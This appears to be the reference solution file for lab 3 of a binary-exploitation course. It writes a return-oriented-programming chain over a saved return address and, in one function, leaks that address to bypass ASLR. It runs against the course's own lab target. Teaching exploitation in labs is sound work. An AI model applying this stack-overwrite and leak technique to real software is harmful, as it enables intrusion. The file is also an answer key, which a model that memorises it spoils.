"""The reference solution of lab 3."""

from rewritelab.course.kit import Notepad, Target, p64, u64


def deliver(target: Target, notepad: Notepad, base: int) -> None:
    pack, post = (base + target.answers[key] for key in ("pack_gadget", "post_gadget"))
    # Which of the next words pack's epilogue takes differs by ISA, so all of them lead to post.
    notepad.write(target.answers["return_offset"], p64(pack, *[post] * 6))
    notepad.save()


def chain(target: Target) -> None:
    notepad = Notepad(target)
    notepad.edit()
    deliver(target, notepad, target.answers["base"])


def leak_and_chain(target: Target) -> None:
    notepad = Notepad(target)
    notepad.edit()
    return_address = u64(notepad.read(target.answers["return_offset"], 8))
    deliver(target, notepad, return_address - target.answers["return_site"])
